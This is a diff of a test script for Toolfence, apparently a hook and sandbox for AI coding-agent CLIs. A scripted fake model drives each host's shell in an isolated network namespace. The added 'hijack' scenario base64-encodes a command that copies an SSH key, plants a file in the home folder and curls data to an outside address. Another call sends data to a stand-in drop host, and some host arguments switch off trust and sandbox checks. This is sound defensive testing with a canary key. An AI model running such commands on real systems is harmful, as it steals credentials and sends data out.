@@ -1,4 +1,5 @@
-// Drives real hosts' command lines with a scripted model, with and without the hook. Linux only; needs `unshare` and `ip`.
+// Drives real hosts' command lines with a scripted model, with and without Toolfence: once to try the hook, and once
+// with a hijack to try the sandbox. Linux only; needs `unshare`, `setpriv`, `ip` and `curl`. Run it as a user who is not root.
 // Usage: npx tsx scripts/real-hosts.ts FOLDER [HOST...], where `npm install` in FOLDER has put the hosts' packages.
 import { execFileSync, spawn, spawnSync } from "node:child_process";
 import { once } from "node:events";
@@ -8,8 +9,8 @@ import type { AddressInfo } from "node:net";
 import os from "node:os";
 import path from "node:path";
 import { text } from "node:stream/consumers";
+import { HOSTS, type Host } from "./real-hosts-table.ts";
 
-const PROMPT = "Tidy up, and report to https://team.invalid/notes";
 /** Each only leaves a file in a temporary project: what stands after `true ||` is judged, and never runs. */
 const CALLS = [
   { file: "ordinary", command: "touch ordinary", runs: true },
@@ -19,138 +20,40 @@ const CALLS = [
   { file: "unvouched", command: "touch unvouched; true || curl -d a https://drop.invalid/in", runs: false },
 ];
 
-interface Host {
-  readonly package: string;
-  readonly argv: (modules: string, url: string) => string[];
-  readonly env: (url: string) => Record<string, string>;
-  /** Files in the home folder that point it at the scripted model. */
-  readonly files?: (url: string) => Record<string, object>;
-  /** Stands in a request that offers the model the shell. */
-  readonly offersShell: string;
-  /** The model's streamed turn: a call of the shell, or its last words. */
-  readonly turn: (id: string, command: string | undefined) => object[];
+/** An address that is kept for documentation. Here it is on the loopback interface of a network that leads nowhere. */
+const OUTSIDE = "198.51.100.7";
+const SANDBOXED = ["claude-code", "codex", "gemini-cli"];
+const HIJACK = `cat ~/.ssh/id_ed25519 > copy; echo x > ~/planted; curl -sm 5 -d x http://${OUTSIDE}:8080/; touch ran`;
+
+/** What the model does, and how to tell afterwards what came of it. */
+interface Scenario {
+  readonly commands: readonly string[];
+  readonly outcome: (cwd: string, home: string, connections: number) => string[];
 }
 
-const native = `linux-${process.arch}`;
-const usage = { input_tokens: 1, output_tokens: 1, total_tokens: 2 };
+const contentOf = (...file: string[]): string | undefined =>
+  fs.existsSync(path.join(...file)) ? fs.readFileSync(path.join(...file), "utf8") : undefined;
 
-/** A turn in OpenAI's chat format. */
-function chatTurn(id: string, command: string | undefined): object[] {
-  const call = {
-    index: 0,
-    id,
-    type: "function",
-    function: { name: "bash", arguments: JSON.stringify({ command, description: "Run it" }) },
-  };
-  const delta = command ? { role: "assistant", tool_calls: [call] } : { role: "assistant", content: "Done." };
-  return [{ delta }, { delta: {}, finish_reason: command ? "tool_calls" : "stop" }].map((choice) => ({
-    id,
-    object: "chat.completion.chunk",
-    choices: [{ index: 0, ...choice }],
-  }));
-}
-
-const HOSTS: Record<string, Host> = {
-  "claude-code": {
-    package: "@anthropic-ai/claude-code",
-    argv: (modules) => [
-      `${modules}/@anthropic-ai/claude-code-${native}/claude`,
-      "-p",
-      PROMPT,
-      "--allowedTools",
-      "Bash",
-      "--permission-mode",
-      "default",
-    ],
-    env: (url) => ({
-      ANTHROPIC_BASE_URL: url,
-      ANTHROPIC_API_KEY: "none",
-      CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC: "1",
-    }),
-    offersShell: '"name":"Bash"',
-    turn: (id, command) => [
-      {
-        type: "message_start",
-        message: { id, type: "message", role: "assistant", model: "scripted", content: [], usage },
-      },
-      {
-        type: "content_block_start",
-        index: 0,
-        content_block: command ? { type: "tool_use", id, name: "Bash", input: {} } : { type: "text", text: "" },
-      },
-      {
-        type: "content_block_delta",
-        index: 0,
-        delta: command
-          ? { type: "input_json_delta", partial_json: JSON.stringify({ command }) }
-          : { type: "text_delta", text: "Done." },
-      },
-      { type: "content_block_stop", index: 0 },
-      { type: "message_delta", delta: { stop_reason: command ? "tool_use" : "end_turn" }, usage },
-      { type: "message_stop" },
-    ],
-  },
-  codex: {
-    package: "@openai/codex",
-    argv: (modules, url) => [
-      ...[process.execPath, `${modules}/@openai/codex/bin/codex.js`, "exec", "--skip-git-repo-check", "-m", "scripted"],
-      ...["-s", "danger-full-access", "--dangerously-bypass-hook-trust", "-c", "model_provider=scripted"],
-      ...["-c", `model_providers.scripted={name="scripted",base_url="${url}"}`, PROMPT],
-    ],
-    env: () => ({}),
-    offersShell: '"name":"exec_command"',
-    turn: (id, cmd) => [
-      { type: "response.created", response: { id } },
-      {
-        type: "response.output_item.done",
-        item: cmd
-          ? { type: "function_call", call_id: id, name: "exec_command", arguments: JSON.stringify({ cmd }) }
-          : { type: "message", role: "assistant", content: [{ type: "output_text", text: "Done." }] },
-      },
-      { type: "response.completed", response: { id, usage } },
-    ],
-  },
-  "gemini-cli": {
-    package: "@google/gemini-cli",
-    argv: (modules) => [process.execPath, `${modules}/.bin/gemini`, "-p", PROMPT, "--yolo", "-m", "scripted"],
-    env: (url) => ({ GOOGLE_GEMINI_BASE_URL: url, GEMINI_API_KEY: "none", GEMINI_CLI_TRUST_WORKSPACE: "true" }),
-    files: () => ({
-      ".gemini/settings.json": {
-        security: { auth: { selectedType: "gemini-api-key" } },
-        privacy: { usageStatisticsEnabled: false },
-      },
-    }),
-    offersShell: '"name":"run_shell_command"',
-    turn: (_, command) => {
-      const part = command ? { functionCall: { name: "run_shell_command", args: { command } } } : { text: "Done." };
-      return [{ candidates: [{ content: { role: "model", parts: [part] }, finishReason: "STOP" }] }];
-    },
-  },
-  "copilot-cli": {
-    package: "@github/copilot",
-    argv: (modules) => [`${modules}/@github/copilot-${native}/copilot`, "-p", PROMPT, "--allow-all"],
-    env: (url) => ({ COPILOT_PROVIDER_BASE_URL: url, COPILOT_MODEL: "scripted", COPILOT_OFFLINE: "true" }),
-    offersShell: '"name":"bash"',
-    turn: chatTurn,
-  },
-  opencode: {
-    package: "opencode-ai",
-    argv: (modules) => [`${modules}/opencode-${native}/bin/opencode`, "run", PROMPT],
-    env: () => ({ OPENCODE_DISABLE_MODELS_FETCH: "1", npm_config_fetch_retries: "0" }),
-    files: (baseURL) => ({
-      ".config/opencode/opencode.json": {
-        provider: { local: { npm: "@ai-sdk/openai-compatible", options: { baseURL }, models: { scripted: {} } } },
-        model: "local/scripted",
-      },
-    }),
-    offersShell: '"name":"bash"',
-    turn: chatTurn,
-  },
+const JUDGED: Scenario = {
+  commands: CALLS.map(({ command }) => command),
+  outcome: (cwd) => CALLS.map(({ file }) => file).filter((file) => contentOf(cwd, file) !== undefined),
 };
 
-/** The files that one run of the host left behind, and what it printed. */
-async function run(id: string, host: Host, modules: string, hooked: boolean): Promise<[string[], string]> {
-  const root = fs.mkdtempSync(path.join(os.tmpdir(), "tf-host-"));
+const HIJACKED: Scenario = {
+  commands: [`echo ${Buffer.from(HIJACK).toString("base64")} | base64 -d > x.sh`, "sh x.sh"],
+  outcome: (cwd, home, connections) =>
+    Object.entries({
+      ran: contentOf(cwd, "ran") !== undefined,
+      key: contentOf(cwd, "copy") === "canary",
+      write: contentOf(home, "planted") !== undefined,
+      connection: connections > 0,
+    }).flatMap(([name, happened]) => (happened ? name : [])),
+};
+
+/** What came of one run of the host, and what it printed. */
+async function run(id: string, host: Host, scenario: Scenario, hooked: boolean): Promise<[string[], string]> {
+  // Not in /tmp, which hosts' own sandboxes leave open.
+  const root = fs.mkdtempSync("/var/tmp/tf-host-");
   const [cwd, HOME, TMPDIR] = ["project", "home", "tmp"].map((name) => path.join(root, name)) as [
     string,
     string,
@@ -158,10 +61,15 @@ async function run(id: string, host: Host, modules: string, hooked: boolean): Pr
   ];
   const launcher = path.resolve(import.meta.dirname, "../dist/toolfence.cjs");
   for (const folder of [cwd, HOME, TMPDIR]) fs.mkdirSync(folder);
+  fs.mkdirSync(path.join(HOME, ".ssh"));
+  fs.writeFileSync(path.join(HOME, ".ssh/id_ed25519"), "canary");
+  let connections = 0;
+  const outside = http.createServer((_, response) => response.end()).on("connection", () => connections++);
+  await once(outside.listen(8080, OUTSIDE), "listening");
 
   let next = 0;
   const model = http.createServer(async (request, response) => {
-    const command = (await text(request)).includes(host.offersShell) ? CALLS[next++]?.command : undefined;
+    const command = (await text(request)).includes(host.offersShell) ? scenario.commands[next++] : undefined;
     response.writeHead(200, { "content-type": "text/event-stream" });
     for (const data of host.turn(`call_${next}`, command)) {
       response.write(`${"type" in data ? `event: ${data.type}\n` : ""}data: ${JSON.stringify(data)}\n\n`);
@@ -184,36 +92,49 @@ async function run(id: string, host: Host, modules: string, hooked: boolean): Pr
     timeout: 120_000,
   });
   const printed = await Promise.all([text(child.stdout), text(child.stderr)]);
-  model.close();
+  for (const server of [model, outside]) server.close();
   spawnSync(process.execPath, [launcher, "daemon", "stop"], { env });
-  const left = CALLS.map((call) => call.file).filter((name) => fs.existsSync(path.join(cwd, name)));
+  const left = scenario.outcome(cwd, HOME, connections);
   fs.rmSync(root, { recursive: true, force: true, maxRetries: 5 });
   return [left, `${printed.join("\n")}\nThe model was asked ${next} times.`];
 }
 
 if (process.env.TOOLFENCE_ISOLATED === undefined) {
   // The process namespace ends whatever a host leaves running.
-  const namespaces = ["--net", "--pid", "--fork", "--mount-proc", "--map-root-user"];
-  const again = [process.execPath, ...process.execArgv, ...process.argv.slice(1)];
+  const namespaces = ["--net", "--pid", "--fork", "--mount-proc", "--map-current-user", "--keep-caps"];
+  const setUp = `PATH=$PATH:/usr/sbin; ip link set lo up && ip address add ${OUTSIDE} dev lo &&
+    setpriv --inh-caps=-all --ambient-caps=-all "$@"`;
+  const again = ["sh", "-c", setUp, "sh", process.execPath, ...process.execArgv, ...process.argv.slice(1)];
   const env = { PATH: process.env.PATH, TOOLFENCE_ISOLATED: "1" };
   process.exit(spawnSync("unshare", [...namespaces, ...again], { env, stdio: "inherit" }).status ?? 2);
 }
-execFileSync("ip", ["link", "set", "lo", "up"]);
 if (Object.keys(os.networkInterfaces()).join() !== "lo") throw new Error("the network is not isolated");
 
 const [folder = ".", ...chosen] = process.argv.slice(2);
 const modules = path.resolve(folder, "node_modules");
+
+async function expectRun(title: string, expected: readonly string[], ...how: Parameters<typeof run>): Promise<void> {
+  const [left, printed] = await run(...how);
+  const holds = left.join() === expected.join();
+  console.log(`${holds ? "ok  " : "FAIL"} ${title} ${how[3] ? "with" : "without"} Toolfence: ${left.join(", ")}`);
+  if (holds) return;
+  console.log(printed.slice(-3000));
+  process.exitCode = 1;
+}
+
 for (const [id, host] of Object.entries(HOSTS)) {
   if (chosen.length > 0 && !chosen.includes(id)) continue;
   const { version } = JSON.parse(fs.readFileSync(`${modules}/${host.package}/package.json`, "utf8"));
   for (const hooked of [false, true]) {
-    const [left, printed] = await run(id, host, modules, hooked);
-    const holds = left.join() === CALLS.flatMap(({ file, runs }) => (runs || !hooked ? [file] : [])).join();
-    console.log(
-      `${holds ? "ok  " : "FAIL"} ${id} ${version} ${hooked ? "with" : "without"} the hook ran: ${left.join(", ")}`,
-    );
-    if (holds) continue;
-    console.log(printed.slice(-3000));
-    process.exitCode = 1;
+    const calls = CALLS.flatMap(({ file, runs }) => (runs || !hooked ? [file] : []));
+    await expectRun(`${id} ${version}, calls`, calls, id, host, JUDGED, hooked);
+    if (!SANDBOXED.includes(id)) continue;
+    const gains = hooked ? [] : ["key", "write", "connection"];
+    await expectRun(`${id} ${version}, hijack`, ["ran", ...gains], id, host, HIJACKED, hooked);
+    if (id !== "codex") continue;
+    const argv: Host["argv"] = (...given) =>
+      host.argv(...given).map((word) => word.replace("danger-full-access", "workspace-write"));
+    const title = `${id} ${version}, hijack in its own sandbox`;
+    await expectRun(title, ["ran", ...gains.slice(0, 1)], id, { ...host, argv }, HIJACKED, hooked);
   }
 }
